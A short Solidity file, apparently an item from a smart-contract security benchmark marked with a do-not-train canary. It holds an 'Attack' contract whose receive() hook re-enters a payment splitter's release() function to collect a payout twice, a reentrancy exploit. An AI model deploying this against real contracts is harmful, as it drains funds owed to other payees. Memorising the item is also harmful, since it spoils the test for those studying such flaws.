// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

interface PaymentSplit {
    function release() external;
}

// While it is being paid, pays in nothing to lift the lock, and collects its part a second time.
contract Attack {
    bool private entered;

    function turn(address target, uint256 step) external payable {
        if (step == 1) PaymentSplit(target).release();
    }

    receive() external payable {
        if (entered) return;
        entered = true;
        (bool paid,) = msg.sender.call("");
        require(paid);
        PaymentSplit(msg.sender).release();
    }
}
